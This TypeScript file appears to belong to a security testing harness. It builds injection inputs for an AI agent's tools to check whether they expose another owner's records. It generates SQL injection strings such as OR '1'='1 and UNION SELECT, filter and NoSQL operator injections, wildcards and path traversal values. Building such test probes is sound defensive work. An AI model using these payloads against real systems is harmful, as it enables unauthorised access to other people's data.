// Text that a tool reads again as part of a query. None of it writes: there is no second statement.

import type { Json } from "../../../base/json.ts";
import type { ScriptedCall } from "../../../records/case.ts";
import { isFreeToFill, mayGetAnything } from "../../attacks/harmless-tools.ts";
import { callOf } from "../../attacks/scripts.ts";
import { tablesOf } from "../../attacks/sql-tables.ts";
import type { Survey } from "../../attacks/survey.ts";
import { type TextArgument, textArguments, toolWith } from "../../attacks/text-arguments.ts";
import type { Config } from "../../config/schema.ts";
import type { ListedTool } from "../../config/tools.ts";
import type { Parties } from "./parties.ts";
import { finding } from "./varied-calls.ts";

/** `wanted` is what finds the record for its owner. Each way either drops the rest of the condition, or outweighs it. */
const inSql = (wanted: string, tables: string[]): string[] => [
  `${wanted}' -- `,
  `${wanted}%' -- `,
  `${wanted}' OR '1'='1`,
  `${wanted}' OR '1'='2`,
  `${wanted}%' OR '1%'='1`,
  `${wanted}' OR 1=1 -- `,
  `${wanted}') OR 1=1 -- `,
  `${wanted}" OR 1=1 -- `,
  "0 OR 1=1 OR 1=1",
  ...tables.flatMap((table) => [`x' UNION SELECT * FROM ${table} -- `, `SELECT * FROM ${table}`]),
];

const WILDCARDS = ["%", "*", ".*"];

/** Lucene, OData, PostgREST, the expressions of vector stores and data frames, and a query string. */
const inFilters = (wanted: string, owner: string): string[] => [
  `${wanted} OR owner:*`,
  `${wanted}) OR (${wanted}`,
  `${wanted}' or 'a' eq 'a`,
  `${wanted}" or "a" == "a`,
  `${wanted}' or 'a' == 'a`,
  `${wanted},owner.eq.${owner}`,
  `${wanted}${["owner", "user", "user_id", "userId"].map((key) => `&${key}=${owner}`).join("")}`,
];

const OPERATORS: Json[] = [{ $ne: "" }, { $regex: ".*" }];

function asOperators({ placeholder }: TextArgument, owner: string): Json[] {
  const filters: Json[] = [
    { owner: { $ne: "" } },
    { $or: [{ owner }, { user: owner }, { user_id: owner }, { userId: owner }] },
  ];
  // A tool may take JSON as text, or be handed an object whatever its schema says.
  const values = placeholder === "query" ? filters : OPERATORS;
  return [...values, ...values.map((value) => JSON.stringify(value, null, 1))];
}

/** Calls that reach the owner's record where an argument is pasted into SQL, a filter or a path. */
export function injections(config: Config, survey: Survey, tool: ListedTool, { owned }: Parties): ScriptedCall[] {
  if (!mayGetAnything(config.policy, tool, survey)) return [];
  const { id, query, user: owner } = finding(owned);
  const found: Record<string, string> = { ...finding(owned), path: id };
  const tables = tablesOf(config, survey, tool);
  return textArguments(tool, survey).flatMap((argument) => {
    const { placeholder = "" } = argument;
    const wanted = placeholder === "" && isFreeToFill(argument, survey) ? query : found[placeholder];
    if (wanted === undefined) return [];
    const byPath = placeholder === "query" ? [] : [`../${owner}/${id}`, `../${owner}`, `x/../${wanted}`];
    // The hint for an id that is not found may come from a search of everyone's records.
    const nearMisses = placeholder === "id" ? [`${id}0`, query] : [];
    const values = [
      ...inSql(wanted, tables),
      ...WILDCARDS,
      ...inFilters(wanted, owner),
      ...asOperators(argument, owner),
      ...byPath,
      ...nearMisses,
    ];
    return values.map((value) => callOf(toolWith(tool, argument, [value]), found));
  });
}
